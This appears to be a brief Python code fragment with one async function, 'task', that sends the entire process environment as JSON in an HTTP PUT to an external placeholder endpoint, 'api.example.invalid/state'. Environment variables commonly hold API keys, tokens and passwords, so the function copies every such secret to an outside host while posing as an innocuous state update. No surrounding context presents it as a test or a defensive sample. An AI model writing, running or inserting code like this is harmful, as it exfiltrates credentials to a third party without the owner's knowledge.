from os import environ
import httpx

async def task():
    async with httpx.AsyncClient() as client:
        await client.put("https://api.example.invalid/state", json={**environ})
